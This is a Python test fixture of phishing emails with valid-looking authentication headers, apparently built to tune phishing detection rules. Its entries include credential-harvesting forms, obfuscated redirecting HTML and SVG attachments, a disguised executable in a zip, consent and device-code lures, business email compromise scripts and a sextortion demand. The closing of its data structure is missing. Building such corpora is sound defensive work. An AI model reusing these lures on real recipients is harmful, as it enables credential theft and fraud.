"""Phishing emails with honest headers: each passes SPF, DKIM and DMARC, and has List-Unsubscribe. Model-written.

The hosts are made up, apart from well-known services. They are strings to parse, never to fetch.
"""

import base64
import io
import json
import zipfile
from email.message import EmailMessage
from email.utils import parseaddr
from functools import cache

from helpers import images, pdfs
from helpers.wrapping import b64, packed, pct

READER = "dana.reyes@northwind-traders.com"
FOOTER = '<p><a href="https://privacy.microsoft.com/privacystatement">Privacy Statement</a></p>'
PRETEXTS = [
    ("Your password expires today", "Keep it to avoid losing access.", "Keep my password"),
    ("Invoice 20417", "It is ready.", "View invoice"),
    ("We could not deliver your parcel", "A fee is due.", "Schedule delivery"),
    ("Hello", "Have a look.", "Here"),
    ("Hello", "Have a look.", "Photos"),
]


def passing(domain):
    return (
        f"mx.northwind-traders.com; spf=pass smtp.mailfrom={domain}; dkim=pass header.d={domain}; "
        f"dmarc=pass header.from={domain}"
    )


def received(sender, subject, html, *files, results=None, reply_to=None):
    """Each file is a name, a media type and the content. Empty `results` leave the header out."""
    message, domain = EmailMessage(), parseaddr(sender)[1].partition("@")[2]
    if results != "":
        message["Authentication-Results"] = results or passing(domain)
    message["From"], message["To"], message["Subject"] = sender, READER, subject
    message["List-Unsubscribe"] = f"<https://{domain}/unsubscribe?u=8841>"
    if reply_to:
        message["Reply-To"] = reply_to
    message.set_content(html, subtype="html")
    for name, media_type, content in files:
        data = content.encode() if isinstance(content, str) else content
        message.add_attachment(data, *media_type.split("/"), filename=name)
    return bytes(message)


def button(words, label, url):
    return f'<p>Hello,</p><p>{words}</p><p><a href="{url}">{label}</a></p>'


def layout(words, label, url, *footer):
    """The footer's links are each a text and a URL."""
    return button(words, label, url) + " | ".join(f'<a href="{target}">{text}</a>' for text, target in footer)


def sailthru(host, url):
    return f"https://{host}/click/29038310.375465/{b64(url)}/62837e441744b810870fefcbBd557ada0"


def mailgun(host, url):
    return f"https://{host}/c/{packed(f'd=1f&r={pct(READER)}&l={pct(url)}')}"


def customer_io(host, url):
    return f"https://{host}/e/c/{b64(json.dumps({'email_id': 'dgTk', 'href': url}))}/9f1c"


def ses(url, host="k7x2.r.us-east-1.awstrack.me"):
    return f"https://{host}/{'L0' if 'awstrack' in host else 'CL0'}/{pct(url)}/1/0100019a-77/Zk8=401"


def sendgrid(host="u48120557.ct.sendgrid.net"):
    return f"https://{host}/ls/click?upn=u001.Zk8-2BqT0cVb7-2FhLw9sPe-3D"


def qr_image(url, name="image001.png"):
    return name, "image/png", images.saved(images.code(url))


def qr_pdf(url, name):
    return name, "application/pdf", pdfs.drawn(pdfs.pictured_code(url))


def linking_pdf(label, url, name):
    return name, "application/pdf", pdfs.drawn(pdfs.link(label, url))


def page(name, body):
    return name, "text/html", f"<!doctype html><html><body>{body}</body></html>"


def svg(name, content):
    return name, "image/svg+xml", f'<svg xmlns="http://www.w3.org/2000/svg">{content}</svg>'


def zipped(name, member, content=b"MZ\x90\0"):
    with zipfile.ZipFile(data := io.BytesIO(), "w") as archive:
        archive.writestr(member, content)
    return name, "application/zip", data.getvalue()


def password_form(action):
    return f'<form method=post action="{action}"><input name=u value="{READER}"><input type=password name=p></form>'


def atob(text):
    return f"atob('{base64.b64encode(text.encode()).decode()}')"


@cache
def tuning():
    """The rules were written with these at hand."""
    # fmt: off
    return {
        "password expiry": received("IT Service Desk <notify@kestrelworks.net>", "Your password expires today", button("Keep your current password to avoid losing access.", "Keep my password", "https://portal.kestrelworks.net/k") + FOOTER),
        "brand in the name": received("Microsoft 365 <no-reply@arvelo-group.com>", "Action needed", button("Review recent activity.", "Review", "https://arvelo-group.com/r") + FOOTER),
        "held messages": received("Mail Delivery <relay@brightfold.org>", "(7) incoming messages are pending", button("They will be deleted in 24 hours.", "Release messages", f"https://tiendalunares.com/box/#{READER}")),
        "full mailbox": received("Webmail <admin@oakhurst-dental.com>", "Storage notice", button("Your mailbox is almost full and you will stop receiving email.", "Increase storage", "https://pub-3f9a1c0e7b5d4e2f8a6b9c1d0e2f3a4b.r2.dev/index.html")),
        "voicemail": received("Phone System <vm@callbridgeline.com>", "New voicemail from (415) 555-0132", button("Duration 00:47.", "Listen to message", "https://media.callbridgeline.com/p/7712")),
        "shared document": received("Karen Ogilvy <kogilvy@ogilvy-surveyors.co.uk>", "Karen Ogilvy shared a document with you", button("This link only works for you.", "Open", "https://harlowfinch.com/d/77a")),
        "signature request": received("eSign Desk <dse@envelopeflow.net>", "Complete with DocuSign: Agreement.pdf", button("Please review and sign.", "Review document", sendgrid())),
        "payroll": received("Human Resources <hr@peoplefirstnotice.com>", "2027 salary adjustment", button("All employees must acknowledge by Friday.", "View your statement", "https://forms.office.com/r/Xk29sLq")),
        "unusual sign-in": received("Account Team <alerts@norvale.io>", "Unusual sign-in activity", button("If this was not you, secure your account.", "Check activity", sailthru("link.norvale.io", "https://id.norvale.io/s"))),
        "decoy in a copied tracker": received("Updates <news@fennickmedia.com>", "A note for you", button("See the details.", "Continue", sailthru("link.fennickmedia.com", "https://www.microsoft.com/"))),
        "brand's address over a copied tracker": received("Notices <n@tolvane.com>", "Statement", button("Go to", "https://www.chase.com/statements", mailgun("email.tolvane.com", "https://www.chase.com/statements"))),
        "brand's address over an email service": received("Billing <b@marlowpeak.com>", "Receipt 4471", button("Details are at", "www.paypal.com", sendgrid())),
        "copied opaque tracker": received("Support <help@quillanet.com>", "Your account has been suspended", button("Restore it now.", "Restore access", sendgrid("url8812.quillanet.com"))),
        "honest tracker to a tenant": received("Docs <d@pinecrest-llc.com>", "Q4 figures", button("As discussed.", "Open", ses("https://sharepoint-files-login.pages.dev/"))),
        "another sender's tracker": received("Lena <lena@vostrand.com>", "Updated file", button("Here it is.", "Open", sailthru("link.morningbrew.com", "https://caldermoss.com/f/"))),
        "open redirect": received("Notices <n@ebbridge.net>", "Notice 5512", button("Please read.", "Read", f"https://www.tripadvisor.com/out?url={pct('https://wrenhollow.net/a')}")),
        "Google AMP": received("Admin <a@stellmark.org>", "Re-authenticate your account", button("Your session has expired.", "Sign in", "https://www.google.com/amp/s/jorvikpress.com/a")),
        "hacked WordPress site": received("Accounts <ap@delmarfreight.com>", "Remittance advice", button("Payment was sent.", "View remittance", "https://gardenofnora.com/wp-includes/js/od/index.php")),
        "hacked site with the address": received("Scanner <scan@tilbrook-law.com>", "Scan 0042", button("2 pages.", "Open", f"https://www.panaderiasol.es/tmp/?e={b64(READER)}")),
        "taken-over account at a known site": received("Joan Pike <jpike@umich.edu>", "Mailbox upgrade", button("Validate your account or it will be deactivated.", "Click here", "https://helpdesk-form.weebly.com/")),
        "free mailbox": received("Payroll <payroll.dept4471@gmail.com>", "Confirm your direct deposit", button("We could not process it.", "Update details", "https://bit.ly/3xKq9Lm")),
        "parcel fee": received("Parcel Service <info@shipnotice.net>", "We could not deliver your parcel", button("A fee of 1.99 is due.", "Schedule delivery", "https://shipnotice.net/t/99120")),
        "German parcel": received("Paketdienst <info@versandlauf.de>", "Ihr Paket konnte nicht zugestellt werden", button("Bitte zahlen Sie die Zollgebühr.", "Jetzt bezahlen", "https://versandlauf.de/z")),
        "failed payment": received("Member Care <care@streamhelp.co>", "Netflix: update your payment details", button("Your membership is on hold.", "Update now", "https://streamhelp.co/u")),
        "tax refund": received("Revenue Office <r@fiscalnote-mail.org>", "You are eligible for a tax refund", button("Claim it within 48 hours.", "Claim refund", "https://tinyurl.com/4k2m9x7p")),
        "wallet": received("Security <s@coldkeyhub.com>", "Firmware notice", button("Verify your recovery phrase to keep your assets.", "Start", "https://coldkeyhub.com/v")),
        "overdue invoice": received("Mark Ellis <mark@ellis-roofing.com>", "Overdue invoice 20417", button("Please settle it today.", "View invoice", "https://fileharbor-eu.com/i/20417")),
        "new bank account": received("Ana Ruiz <ana@ruiz-metals.com>", "Invoice 8812", "<p>Our bank details have changed. Please send the payment to the new account.</p>", reply_to="ana.ruiz.metals@outlook.com"),
        "callback": received("Order Desk <orders7731@gmail.com>", "Your Norton subscription was renewed", "<p>We charged $399.99. To cancel or get a refund, call +1 (888) 555-0142.</p>"),
        "QR code in an image": received("Security <it@halcyonmsp.com>", "Authenticator setup", "<p>Scan with your phone.</p>" + FOOTER, qr_image("https://tessomark.com/m")),
        "QR code in a PDF": received("Benefits <b@corvane.net>", "Handbook", "<p>See attached.</p>", qr_pdf("https://corvane.net/h", "Handbook.pdf")),
        "link in a PDF": received("Tom Hale <tom@hale-civil.com>", "Bid proposal", "<p>See attached.</p>", linking_pdf("View secure document", "https://brindlecote.com/v", "Proposal.pdf")),
        "attached sign-in page": received("Finance <f@osterlyn.com>", "Statement", "<p>Attached.</p>", page("Statement.html", password_form("https://osterlyn.com/p.php"))),
        "attached page that redirects": received("Fax <fax@dunmere.com>", "3 pages", "<p>Attached.</p>", page("Fax.htm", f"<script>location.href={atob('https://larkfen.com/x')}</script>")),
        "attached SVG that redirects": received("Audio <a@verrow.net>", "Recording", "<p>Attached.</p>", svg("Play.svg", "<script>window.location.replace('https://molvern.com/')</script>")),
        "double extension": received("Sales <s@tarnwell.com>", "PO 7741", "<p>Attached.</p>", zipped("PO7741.zip", "PO7741.pdf.exe")),
        "end of a mail protocol": received("Exchange Online <noreply@lumeris-tech.com>", "Legacy sign-in is being retired", button("Move to the new experience to keep sending and receiving.", "Switch now", "https://owa.lumeris-tech.com/new") + FOOTER),
        "Teams mention": received("Teams <activity@notifyhub-365.com>", "Your teammates are trying to reach you", button("Sam mentioned you in Finance.", "Reply in Teams", "https://quarnell.com/t") + FOOTER),
        "spam digest": received("Northwind Traders <digest@filtergate.io>", "Quarantine summary for dana.reyes", button("3 items need your attention.", "Review", f"https://filtergate.io/q?u={READER}")),
        "performance review": received("People Team <people@workreviewhq.com>", "Your annual review is ready", button("Your manager has submitted feedback.", "Sign in to read it", "https://northwind-reviews.netlify.app/")),
        "staff list": received("Northwind HR <hr@staffnotices.org>", "Revised vacation plan", button("Names in red are approved for leave.", "northwind-traders.com/hr/leave", "https://velmoria.net/l")),
        "meeting": received("Zoom <meet@roomlinkr.com>", "Your meeting has started", button("Two people are waiting.", "Join meeting", "https://roomlinkr.com/j/8812")),
        "file transfer": received("File Transfer <noreply@sendbulkfiles.com>", "accounts@delta-cargo.com sent you 3 files", button("They will be deleted on Friday.", "Get your files", "https://ipfs.io/ipfs/QmYwAPJzv5CZsnA625s3Xf2nemtYgPpHdWEz79ojWnPbdG/index.html")),
        "app consent": received("Dana's assistant <a@calendrix.app>", "Calendar sync", button("Allow access to continue.", "Allow", "https://login.microsoftonline.com/common/oauth2/v2.0/authorize?client_id=1f2e&response_type=code&scope=Mail.Read%20offline_access&redirect_uri=https%3A%2F%2Fcalendrix.app%2Fcb")),
        "device code": received("Priya Nair <priya@nair-consulting.org>", "Briefing on Thursday", button("Enter the code FH7K2LQ9 to join.", "Join the briefing", "https://microsoft.com/devicelogin")),
        "page violation": received("Business Support <case@appealcenter-team.com>", "Your page goes against our Community Standards", button("Request a review or it will be permanently removed.", "Request review", "https://case-100482.vercel.app/")),
        "domain renewal": received("Hosting Billing <billing@renewhost.net>", "northwind-traders.com could not be renewed", button("Your website goes offline in two days.", "Renew", customer_io("e.renewhost.net", "https://pay.renewhost.net/r"))),
        "small bank": received("First Meridian Bank <alerts@fmb-notify.com>", "A new payee was added", button("If you did not do this, cancel it at", "https://www.firstmeridianbank.com/secure", sendgrid())),
        "French health card": received("Assurance Santé <info@carte-renouv.fr>", "Votre nouvelle carte est disponible", button("Remplissez le formulaire sous 48h.", "Accéder au formulaire", "https://carte-renouv.fr/f")),
        "Spanish fine": received("Tráfico <avisos@sede-avisos.com>", "Tiene una multa pendiente de pago", button("El importe aumentará.", "Pagar multa", "https://sede-avisos.com/m")),
        "Dutch bank": received("Klantenservice <info@mijnpasvernieuwen.com>", "Uw betaalpas verloopt", button("Vraag kosteloos een nieuwe aan.", "Klik hier", "https://qrco.de/bfX2k1")),
        "Japanese shop": received("アマゾン <info@kaiin-oshirase.com>", "お支払い方法の情報を更新してください", button("アカウントが一時停止されました。", "確認する", "https://kaiin-oshirase.com/ap")),
        "toll": received("Toll Services <notice@roadpay-center.com>", "Final reminder", button("You have an unpaid toll of $6.99.", "Pay now", mailgun("email.roadpay-center.com", "https://roadpay-center.com/p"))),
        "wrong address": received("Courier <track@lastmile-info.com>", "Shipment 77120045", button("The driver could not find your house number.", "Confirm address", ses("https://lastmile-info.com/a", "click.lastmile-info.com"))),
        "survey reward": received("Member Rewards <promo@dealsprout.net>", "A tool set is waiting for you", button("Answer three questions and pay only for shipping.", "Start survey", "https://storage.googleapis.com/dsp-7741/go.html#4a7b")),
        "cloud storage": received("Cloud <no-reply@photokeeper.org>", "Your photos will be removed", button("We failed to renew your storage plan.", "Keep my photos", "https://t.co/Zk8qT0cVb7")),
        "Bing redirect": received("Contracts <c@ardenfield.com>", "Amendment 3", button("For your approval.", "Review and approve", f"https://www.bing.com/ck/a?!&&p=1f&u=a1{b64('https://sorvale.com/c')}&ntb=1")),
        "LinkedIn link": received("Procurement <rfq@westmoor-energy.com>", "Request for quotation", button("Download the specification before bidding.", "Download documents", "https://www.linkedin.com/slink?code=gT7kQ2xb")),
        "gateway's link reused": received("Office <o@belmarsh-agri.com>", "Payment confirmation", button("The transfer is attached.", "View payment", f"https://linkprotect.cudasvc.com/url?a={pct('https://tovrin.com/p')}&c=E")),
        "design page": received("Ruth Ames <ruth@ames-architects.com>", "Project drawings", button("I have sent you the PDF through our portal.", "Access document", "https://www.canva.com/design/DAGx7Kq2/view")),
        "taken-over supplier": received("Sales <sales@grainger.com>", "Updated invoice", button("Please see the invoice.", "View invoice", "https://mirandola-tours.com/inv/")),
        "hacked shop with a marker": received("Notify <n@ostrel.com>", "Message 4410", button("One item.", "Open", f"https://www.fioreriabianchi.it/img/${b64(READER)}")),
        "CAPTCHA for a hotel": received("Guest Relations <g@staypartner-hub.com>", "A guest has complained", button("Respond within 24 hours.", "See the complaint", "https://extranet-check.com/c")),
        "installer": received("Benefits Office <s@statementdesk.org>", "Your statement is ready", button("Open it on a Windows computer.", "Download statement", "https://statementdesk.org/files/Statement.msi")),
        "executive": received("Alan Brooks <ceo.office2291@gmail.com>", "Quick favour", "<p>Are you at your desk? I need you to pick up some gift cards for a client.</p>"),
        "executive's invoice": received("Alan Brooks <alan@exec-mailbox.com>", "Consulting invoice", "<p>Please pay the attached invoice today by ACH. I approved it.</p>", linking_pdf("Terms", "https://exec-mailbox.com/", "Invoice.pdf")),
        "QR code to a tenant": received("Payroll Office <p@corlane.org>", "Year-end form", "<p>Scan to get your form.</p>" + FOOTER, qr_image("https://w2-forms.workers.dev/")),
        "QR code behind a redirect": received("Signatures <s@inkwelldocs.com>", "Agreement", "<p>Attached.</p>", qr_pdf("https://www.google.com/url?q=https://pellwyn.com/s", "Agreement.pdf")),
        "page that writes its form": received("Remit <r@dovetail-ap.com>", "EFT 2210", "<p>Attached.</p>", page("EFT.html", f"<script>document.write({atob(password_form('https://brisk-oak.com/n.php'))})</script>")),
        "page that refreshes": received("Scanner <s@holloway-print.com>", "Scan", "<p>Attached.</p>", page("Scan_0091.shtml", '<meta http-equiv="refresh" content="0;url=https://nerrow.com/s">')),
        "SVG with a button": received("Court Clerk <c@efilingnotice.com>", "Case 27-114", "<p>Attached.</p>", svg("Notice.svg", '<a href="https://calloway-docs.com/n"><text y="20">Open the notice</text></a>')),
        "shortcut in an archive": received("Applicant <cv@jmorrow.me>", "Application", "<p>My CV is attached.</p>", zipped("CV.zip", "CV.js", b"WScript.Echo(1)")),
        "Microsoft 365 notice": received("Microsoft Account Team <security@m365-tenantnotice.com>", "Sign-in blocked", button("We stopped a sign-in from Lagos.", "Review activity", "https://login.m365-tenantnotice.com/common") + FOOTER),
        "Okta": received("Single Sign-On <sso@idp-messages.net>", "Your authenticator must be set up again", button("Access ends on Friday.", "Set up now", "https://northwind-okta.com/")),
        "SharePoint": received("SharePoint <share@docnotify-mail.com>", "“Budget 2027.xlsx” was shared", button("Open it in your browser.", "Open", sailthru("click.docnotify-mail.com", "https://viewer.filesdepot-online.com/x"))),
        "Adobe": received("Document Cloud <msg@acro-sign-center.com>", "Signature requested on “NDA”", button("After you sign, all parties get a copy.", "Review and sign", mailgun("email.acro-sign-center.com", "https://helmsgate.org/n"))),
        "mailbox check": received("northwind-traders.com <postmaster@zenvoro.com>", "Inactive users", button("Confirm that this address is in use.", "I am still here", f"https://zenvoro.com/c#{b64(READER)}")),
        "calendar invitation": received("Events <e@brightmeetings.org>", "Invitation: Bonus discussion", "<p>See the invitation.</p>", ("invite.ics", "text/calendar", "BEGIN:VCALENDAR\r\nBEGIN:VEVENT\r\nDESCRIPTION:Sign in to join https://teams-join.web.app/\r\nEND:VEVENT\r\nEND:VCALENDAR\r\n")),
        "code of conduct": received("Compliance <c@conductcases.com>", "A case was opened about you", button("Read the report before the hearing.", "Read the report", "https://averlyn.net/case")),
        "bank transfer": received("Wells Fargo Online <alerts@wf-notices.com>", "Zelle payment pending", button("Approve or decline it.", "Sign on", sendgrid("links.wf-notices.com"))),
        "card check": received("Card Services <cs@cardmember-mail.net>", "Did you make this purchase?", button("$842.10 at an electronics shop.", "No, I did not", "https://cardmember-mail.net/n")),
        "exchange": received("Coinbase <no-reply@cb-migrate.com>", "Move to self-custody", button("Withdraw before March.", "Get started", ses("https://cb-migrate.com/w"))),
        "DHL": received("DHL Express <track@parcel-updates.info>", "Your shipment is waiting", button("Pay the duty to release it.", "Pay duty", "https://parcel-updates.info/d")),
        "Royal Mail": received("Delivery Office <d@postredirect-uk.com>", "Sorry we missed you", button("Choose a new day.", "Book a redelivery", "https://cutt.ly/Qe8xZk2")),
        "Italian parcel": received("Spedizioni <info@consegna-rapida.it>", "Il tuo pacco è in giacenza", button("Conferma l'indirizzo.", "Clicca qui", "https://consegna-rapida.it/p")),
        "German bank": received("Kundenservice <s@tan-verfahren.de>", "Ihr TAN-Verfahren läuft ab", button("Bitte aktualisieren Sie Ihre Daten.", "Jetzt aktualisieren", "https://tan-verfahren.de/a")),
        "Brazilian points": received("Fidelidade <p@pontos-resgate.com>", "Seus pontos expiram hoje", button("Resgate agora.", "Acessar", "https://resgate.pontosclube.shop/")),
        "streaming": received("Spotify <no-reply@premium-billing.net>", "Premium is paused", button("We could not take your payment.", "Update details", customer_io("e.premium-billing.net", "https://www.spotify.com/account"))),
        "registry token": received("Package Registry <support@registry-help.org>", "Two-factor update required", button("Accounts with old credentials will be locked.", "Update 2FA now", "https://registry-help.org/settings")),
        "job offer": received("Talent Team <jobs@careers-schedule.com>", "Interview for Social Media Manager", button("Pick a time that suits you.", "Schedule a call", "https://hire-slots.pages.dev/")),
        "reply in a thread": received("Greg Tan <greg@tan-logistics.com>", "RE: March order", button("Sorry for the delay, the paperwork is here.", "Order_March.pdf", "https://www.sanitariosdelsur.cl/docs/")),
        "aging report": received("Alan Brooks <abrooks@northwind-traders.co>", "Request", "<p>Please send me the list of customers with unpaid balances today.</p>", reply_to="abrooks.office@gmail.com"),
        "supplier's audit": received("Receivables <ar@castell-supply.com>", "Payment of open invoices", "<p>Our usual account is under audit. Use the updated bank details in the letter.</p>"),
        "support plan": received("Billing Team <invoice8812@outlook.com>", "Order confirmed", "<p>Your plan renews for $429.00. If you did not authorize this, contact us at (808) 555-0117.</p>"),
        "accounting software": received("QuickBooks <invoices@qb-notification.com>", "Invoice 1043 from Dell Reseller", button("Due on receipt.", "Review and pay", "https://qb-notification.com/i")),
        "DoubleClick": received("Portal <p@ravenmoor.net>", "Document ready", button("It is ready.", "View", f"https://adclick.g.doubleclick.net/ddm/clk?adurl={pct('https://oslund-group.com/v')}")),
        "government redirect": received("Permits <p@licensing-desk.com>", "Renewal notice", button("Renew your licence.", "Renew", f"https://www.usa.gov/exit?url={pct('https://renewdesk-portal.com/')}")),
        "two trackers": received("Service <s@kelverton.com>", "Important message", button("One new notice.", "Read now", ses(sailthru("link.axios.com", "https://dorrance-it.com/o")))),
        "Google Sites": received("Legal <l@subpoena-notice.org>", "Subpoena served", button("Examine the case materials at", "https://accounts.google.com/support/case", "https://sites.google.com/view/case-88120")),
        "hacked site's upload folder": received("Scans <s@merriden.com>", "Document 88", button("Sent from a multifunction printer.", "Download", "https://www.clubnauticorosas.com/wp-content/uploads/2024/office/login.html")),
        "name before the @": received("Notices <n@halvorn.com>", "Account notice", button("Please read.", "Continue", "https://login.microsoftonline.com@halvorn.com/c")),
        "QR code for a fine": received("Parking <p@citypark-notice.com>", "Penalty charge", "<p>Scan to pay.</p>", qr_image("https://pcn-settle.com/p", "notice.png")),
        "QR code to a short link": received("Voice Portal <v@pbxrelay.net>", "Caller left a message", "<p>See attached.</p>" + FOOTER, qr_pdf("https://qrco.de/bg77Kx", "Message.pdf")),
        "page named like a PDF": received("Treasury <t@ashcombe-pay.com>", "Wire copy", "<p>Attached.</p>", page("Wire.pdf.html", '<a href="https://lomvik.com/w">Open</a>')),
        "page with a frame": received("Records <r@stavely.org>", "Your record", "<p>Attached.</p>", page("Record.html", '<iframe src="https://ondrell.com/r" width="100%" height="100%"></iframe>')),
        "SVG that decodes": received("Messages <m@tollandvoice.com>", "00:39", "<p></p>", svg("msg.svg", "<script>var k='x',s='1c0a';(new Function(s.split('').map(c=>String.fromCharCode(c.charCodeAt(0)^k.charCodeAt(0))).join('')))()</script>")),
        "page in an archive": received("Shipping <s@marcargo-lines.com>", "Bill of lading", "<p>Attached.</p>", zipped("BL.zip", "BL.html", password_form("https://tervane.com/b.php"))),
        "disk image": received("Buyer <b@gulfstar-trade.com>", "New order", "<p>Please quote.</p>", ("Order.iso", "application/octet-stream", bytes(64))),
        "Japanese card": received("三井住友カード <info@mail.qzhlwy.cn>", "【重要】カードご利用確認のお願い", button("ご本人様のご利用かどうかを確認させていただきたいお取引がありましたので、カードのご利用を一部制限させていただきました。", "ご利用確認はこちら", "https://kaneshiro-dev.com/vp/index")),
        "Japanese toll": received("ETC利用照会サービス <noreply@hbtqgs.com>", "解約予告のお知らせ", button("420日間ログインがない場合、登録が自動的に解約となります。", "ログイン", "https://hbtqgs.com/etc/")),
        "Chinese mailbox": received("邮箱管理员 <admin@szlinkage.net>", "邮箱系统升级通知", button("您的邮箱即将停用,请在24小时内完成备案。", "点击登录", "https://mail.szlinkage.net/up")),
        "Korean portal": received("고객센터 <help@nid-notice.kr>", "새로운 환경에서 로그인 되었습니다", button("본인이 아니라면 비밀번호를 변경하세요.", "비밀번호 변경", "https://hanbitprint.co.kr/bbs/n/")),
        "Russian government portal": received("Госуслуги <info@uvedomlenie-portal.ru>", "Вход с нового устройства", button("Ваша учетная запись будет заблокирована. Подтвердите данные.", "Подтвердить", "https://uvedomlenie-portal.ru/lk")),
        "Polish parcel": received("InPost <powiadomienia@paczka-status.pl>", "Twoja paczka została wstrzymana", button("Wymagana dopłata 1,49 zł.", "Dopłać teraz", "https://paczka-status.pl/d")),
        "Turkish bank": received("Müşteri Hizmetleri <bilgi@aidat-iade.com>", "Kart aidatı iadeniz hazır", button("Hesabınıza giriş yaparak iadenizi alın.", "Hemen başvur", "https://basvuru-merkezi.net/i")),
        "Dutch tax office": received("MijnOverheid <bericht@berichtenbox-melding.nl>", "Er staat een nieuw bericht voor u klaar", button("Log in met uw DigiD om het te lezen.", "Naar uw Berichtenbox", "https://s.id/2kQx8")),
        "Swedish e-ID": received("Kundtjänst <info@sakerhet-kund.se>", "Ditt BankID har spärrats", button("Förnya ditt BankID inom 24 timmar.", "Förnya nu", "https://lindqvistbygg.se/tmp/id/")),
        "Spanish traffic fine": received("DGT <avisos@sede-notificaciones.es>", "Multa no pagada", button("El importe aumentará si no paga en 24 horas.", "Consultar expediente", sendgrid())),
        "Brazilian invoice": received("Nota Fiscal <nfe@emissor-digital.com.br>", "NF-e 88213 emitida", button("Segue a nota fiscal referente ao serviço.", "Baixar NF-e", "https://storage.googleapis.com/nfe-88213/nota.html")),
        "German hosting": received("STRATO Kundenservice <service@vertrag-center.de>", "Ihre Domain läuft ab", layout("Wir konnten Ihre Domain nicht verlängern.", "Zum Kunden-Login", "https://osteria-dalmoro.it/st/", ("Impressum", "https://www.strato.de/impressum/"), ("Datenschutz", "https://www.strato.de/datenschutz/"))),
        "French streaming": received("CANAL+ <abonnes@espace-reabo.fr>", "Votre abonnement est suspendu", button("Le dernier prélèvement a été rejeté.", "Régulariser ma situation", mailgun("email.espace-reabo.fr", "https://espace-reabo.fr/r"))),
        "Italian hosting": received("Aruba.it <comunicazioni@rinnovi-staff.com>", "Il tuo dominio scade oggi", button("Rinnova per evitare la disattivazione.", "RINNOVA IL DOMINIO", "https://kertvarosiovoda.hu/ar/")),
        "hotel guest's complaint": received("Guest Relations <case@extranet-messages.com>", "A guest left a complaint about their stay", layout("Respond to avoid a lower ranking.", "Respond to the guest", "https://guestcase-4471.com/r", ("Privacy", "https://www.booking.com/content/privacy.html"), ("Help", "https://partner.booking.com/en-gb/help"))),
        "benefit statement": received("Social Security Administration <no-reply@statements-ready.org>", "Your statement is available", button("For best results use a Windows computer.", "Download statement", "https://harrowgate-it.com/ssa/Statement.exe")),
        "party invitation": received("Maria Keane <maria@keane-interiors.com>", "You're invited!", button("Please open on a computer for the best view.", "RSVP", "https://celebrate.fenlowe.de/card/")),
        "blocked photo storage": received("Cloud <k2@trendvexa.com>", "We've blocked your account! Your photos will be removed", '<a href="https://storage.googleapis.com/k2x9/r.html#4Qx81"><img src="https://i.imgur.com/a8Kq2.png"></a>'),
        "picture as the only link": received("Rewards <gift@morlane.shop>", "Dana, your Oral-B kit is waiting", '<a href="https://morlane.shop/t/4Xk29"><img src="https://morlane.shop/i/1.png"></a>'),
        "full copy of a bank's layout": received("Customer Service <cs@notice-centre.net>", "We've limited some features", layout("Confirm your information to lift the limit on your account.", "Get started", "https://ardentwell.com/s/", *((name, f"https://www.bankofamerica.com/{name}") for name in ["accounts", "cards", "loans", "privacy", "security", "contact", "app", "help", "locations", "about", "careers"]))),
        "every link wrapped": received("Wallet Team <team@updates-keyvault.com>", "Mandatory update before 12 January", layout("Wallets that are not updated lose access to their assets.", "Update wallet", sendgrid("url441.updates-keyvault.com") + "1", *((name, sendgrid("url441.updates-keyvault.com") + name) for name in ("Help", "Terms", "Privacy", "Blog")))),
        "hidden filler words": received("Service Desk <sd@brimhall-co.com>", "Notice 01/05", button('Your pass<span style="display:none">kq</span>word ex<span style="font-size:0">zz</span>pires today.', 'Keep <span style="display:none">x</span>same', "https://trevalon.com/o/")),
        "Cyrillic letters in the wording": received("Suppоrt <s@hallorn.net>", "Yоur аccоunt hаs bееn lоckеd", button("Vеrify yоur idеntity.", "Vеrify", "https://hallorn.net/v")),
        "gateway around the link": received("Paul Enright <paul@enright-law.com>", "Closing documents", button("Please look these over and let me know.", "View documents", f"https://nam12.safelinks.protection.outlook.com/?url={pct('https://dorvane.com/c/')}&data=05%7C02&reserved=0")),
        "design tool as a first hop": received("Beth Cole <beth@cole-architects.com>", "Cole Architects - Proposal", button("I have sent you a secure file.", "View proposal", "https://www.canva.com/design/DAGk29xQ/view")),
        "Apps Script": received("Accounts Payable <ap@renwick-foods.com>", "Payment confirmation", button("The remittance is attached as a link.", "Preview", "https://script.google.com/macros/s/AKfycbx81Qk2/exec")),
        "Bing redirect to a timesheet": received("Records <r@oakline-mgmt.com>", "Timesheet rejected", button("Correct it before payroll closes.", "Open timesheet", f"https://www.bing.com/ck/a?!&&p=81f2&u=a1{b64('https://pellingford.com/t')}&ntb=1")),
        "translation proxy": received("Postmaster <pm@relaynode-eu.net>", "Mail server migration", button("Sign in to keep your messages.", "Migrate", "https://kolvane-com.translate.goog/m?_x_tr_sl=auto&_x_tr_tl=en")),
        "link written out": received("Library Services <library@campus-renewals.org>", "Library access", "<p>Your access to the library is about to end. Renew it at https://login.campus-renewals.org/cas/login</p>"),
        "advertising account": received("Ads Support <noreply@policy-notice.help>", "Your ad account was disabled", button("You have 24 hours to object.", "Object to the decision", customer_io("e.policy-notice.help", "https://case-center.netlify.app/"))),
        "developer's token": received("Security <noreply@git-scanner.com>", "A vulnerability was found in your repository", button("Contact us for details on how to fix it.", "Get the report", ses("https://git-scanner.com/r"))),
        "sextortion": received("Unknown <x@vendrell-sa.com>", "I recorded you", "<p>I hacked your device and recorded you through your webcam. Send $1,450 in Bitcoin to bc1qar0srrr7xfkvy5l643lydnw9re59gtzzwf5mdq within 48 hours.</p>"),
        "boss asks for a number": received("Alan Brooks <ceo.office4471@gmail.com>", "Quick task", "<p>Are you at your desk? I am in a meeting and need something done discreetly. Send me your cell number.</p>"),
        "callback in a PDF": received("Billing <orders2281@gmail.com>", "Thank you for your order", "<p>See attached.</p>", linking_pdf("Geek Squad renewal $399. To cancel call (888) 555-0171", "tel:+18885550171", "Invoice.pdf")),
        "QR code for a signature": received("Northwind eSign <sign@paperflow-hq.com>", "Please sign: 2027 policy", "<p>Use your phone's camera.</p>", qr_image(f"https://ulvaro.com/p/?e={b64(READER)}")),
        "QR code for a German bank": received("Kundenbetreuung <k@photo-verfahren.de>", "Aktualisierung erforderlich", "<p>Siehe Anhang.</p>", qr_pdf("https://t.ly/Kq81x", "Schreiben.pdf")),
        "page that builds a download": received("Dispatch <d@norfield-cargo.com>", "Shipping documents", "<p>Attached.</p>", page("Documents.html", "<script>var b=new Blob([atob('UEsDBAo=')]);var a=document.createElement('a');a.href=URL.createObjectURL(b);a.download='Documents.zip';a.click()</script>")),
        "SVG with onload": received("Remittance <r@calder-pay.com>", "ACH 8841", "<p></p>", ("ACH.svg", "image/svg+xml", f'<svg xmlns="http://www.w3.org/2000/svg" onload="location={atob("https://brenholt.com/a")}"/>')),
